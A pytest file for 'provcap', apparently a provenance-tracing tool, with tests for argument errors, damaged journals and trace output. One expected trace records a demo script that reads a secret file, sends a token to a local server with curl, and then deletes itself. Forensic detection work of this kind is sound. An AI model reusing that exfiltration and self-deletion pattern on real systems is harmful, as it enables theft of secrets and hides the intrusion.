# SPDX-License-Identifier: GPL-2.0
"""The commands that need no module, on journal-v1: the demo's journal in format 1."""

import json
import re
import shutil
import signal
import subprocess
from pathlib import Path

import pytest

from journal import ADDED, PROVCAP, provcap
from machine import VERSION

JOURNAL = Path(__file__).parent / "journal-v1"
SCRIPT = "/home/demo/tool/setup.sh"


def error_of(*arguments, status=1):
    result = provcap(*arguments, status=status)
    assert result.stdout == ""
    line, = result.stderr.splitlines()
    return line


@pytest.fixture
def segment(tmp_path):
    return Path(shutil.copy(next(JOURNAL.iterdir()), tmp_path))


def test_help_and_version():
    assert provcap("--version").stdout == f"provcap {VERSION}\n"
    commands = re.findall(r"^  (\w+) ", provcap("--help").stdout, re.M)
    assert {"record", "tail", "export", "trace", "status"} <= set(commands)
    for command in commands:
        assert f"provcap {command}" in provcap(command, "--help").stdout


@pytest.mark.parametrize("arguments, cause", [
    (["frobnicate"], "unknown command 'frobnicate'"),
    (["record"], "add -o DIR"),
    (["record", "-o", "/proc/no", "--max-size", "10 furlongs"], "not a size"),
    (["record", "-o", "/proc/no", "--max-size", "1K"], "64K"),
    (["record", "-o", "/proc/no", "--max-age", "-3d"], "not a duration"),
    (["export", JOURNAL, "--since", "2026-02-30"], "not a time"),
    (["export", JOURNAL, "--type", "file.opne"], "no type of record"),
    (["export"], "no journal is given"),
    (["export", JOURNAL, "--format", "xml"], "unknown format 'xml'"),
    (["export", JOURNAL, "--colour"], "--colour"),
    (["trace", JOURNAL], "--backward TARGET"),
    (["trace", JOURNAL, "--backward", "/a", "--forward", "/b"], "one of"),
    (["trace", JOURNAL, "--forward", "pid:seven"], "not a pid"),
    (["trace", JOURNAL, "--forward", "ip:127.0.0.1:99999"], "not an address"),
])
def test_misuse_is_status_2(arguments, cause):
    assert cause in error_of(*arguments, status=2)


def test_missing_or_empty_journal_names_cause_and_remedy(tmp_path):
    for command in ["export"], ["trace", "--backward", "/file"]:
        assert re.search("no journal at .*provcap record", error_of(*command, tmp_path / "no"))
        assert re.search("is empty.*provcap record", error_of(*command, tmp_path))
        assert "is a file" in error_of(*command, __file__)


def test_unknown_target_names_cause_and_remedy():
    line = error_of("trace", JOURNAL, "--backward", "/no\n\033[2Jsuch")
    assert "nothing in the journal is called '/no\\x0a\\x1b[2Jsuch'" in line
    assert "provcap export" in line


@pytest.mark.parametrize("sigpipe", [signal.SIG_DFL, signal.SIG_IGN])
def test_closed_pipe_is_quiet(sigpipe):
    with subprocess.Popen([PROVCAP, "export", JOURNAL, "--format", "json"],
                          stdout=subprocess.PIPE, stderr=subprocess.PIPE,
                          preexec_fn=lambda: signal.signal(signal.SIGPIPE, sigpipe)) as export:
        export.stdout.close()
        assert export.stderr.read() == b""
    assert export.returncode in (0, -signal.SIGPIPE)


def test_full_disk_is_an_error():
    with open("/dev/full", "w") as full:
        result = subprocess.run([PROVCAP, "export", JOURNAL], stdout=full, stderr=subprocess.PIPE)
    assert result.returncode == 1 and b"No space left" in result.stderr


def test_trace_as_json():
    trace = json.loads(provcap("trace", JOURNAL, "--backward", SCRIPT, "--format=json").stdout)
    names = {node["id"]: (node["kind"], node["name"]) for node in trace["nodes"]}
    edges = {(names[edge["from"]], edge["type"], names[edge["to"]]) for edge in trace["edges"]}
    assert trace["complete"] is True
    assert (("process", "/usr/bin/tar"), "file.write", ("file", SCRIPT)) in edges
    assert ("file", "/srv/www/tool.tar") in names.values()
    assert ("file", "/home/demo/secret.txt") not in names.values()

    target = trace["nodes"][0]["id"]
    by_id = provcap("trace", JOURNAL, "--backward", f"id:{target}", "--format=json").stdout
    assert json.loads(by_id) == trace


def test_trace_as_a_tree():
    tree = provcap("trace", JOURNAL, "--forward", "/home/demo/../demo/secret.txt",
                   "--possible").stdout
    assert re.sub(r" \(pid \d+\)|(?<=tcp 127.0.0.1):\d+", "", tree) == """\
/home/demo/secret.txt
└─ read by /usr/bin/dash tool/setup.sh
   ├─ started /usr/bin/curl -s -d made-up-token-1234 http://127.0.0.1:8000/
   │  └─ sent to tcp 127.0.0.1 -> 127.0.0.1:8000
   │     └─ received by /usr/bin/python3.11 /srv/server.py
   │        └─ wrote /srv/www/loot.txt
   └─ started /usr/bin/rm tool/setup.sh
      └─ deleted /home/demo/tool/setup.sh
The journal of guest covers 2026-12-26T07:05:00Z to 2026-12-26T07:05:05Z.
"""


def test_tree_says_what_it_leaves_out():
    short = provcap("trace", JOURNAL, "--backward", SCRIPT, "--possible").stdout
    assert "libc.so" not in short and re.search(r"Not shown: \d+ unchanged system files", short)
    whole = provcap("trace", JOURNAL, "--backward", SCRIPT, "--all").stdout
    assert "libc.so" in whole and "Not shown" not in whole


def test_damaged_batch_costs_only_itself_and_is_counted(segment):
    whole = provcap("export", JOURNAL).stdout.splitlines()
    data = bytearray(segment.read_bytes())
    batches = [match.start() for match in re.finditer(b"\x89PCB", data)]
    data[batches[3] + 140] ^= 1
    segment.write_bytes(data)

    result = provcap("export", segment.parent)
    assert f"damaged at byte {batches[3]}" in result.stderr
    loss, = set(result.stdout.splitlines()) - set(whole)
    missing = [line for line in set(whole) - set(result.stdout.splitlines())
               if line.split()[2] not in ADDED]
    assert f"count={len(missing)} cause=damaged" in loss
    assert "INCOMPLETE" in provcap("trace", segment.parent, "--backward", SCRIPT).stdout


def test_half_written_batch_is_no_damage(segment):
    segment.write_bytes(segment.read_bytes()[:-10])
    result = provcap("export", segment.parent)
    assert "ended uncleanly" in result.stderr and "damaged" not in result.stderr and result.stdout
    assert provcap("export", JOURNAL).stdout.startswith(result.stdout)


@pytest.mark.parametrize("at", [3, 20, 70])
def test_damaged_header_costs_no_batch(segment, at):
    data = bytearray(segment.read_bytes())
    data[at] ^= 1
    segment.write_bytes(data)
    result = provcap("export", segment.parent)
    assert "damaged at byte 0," in result.stderr
    assert result.stdout == provcap("export", JOURNAL).stdout


def test_newer_format_is_refused_by_name(segment):
    data = bytearray(segment.read_bytes())
    data[8] = 3
    segment.write_bytes(data)
    assert "format 3" in error_of("export", segment.parent)
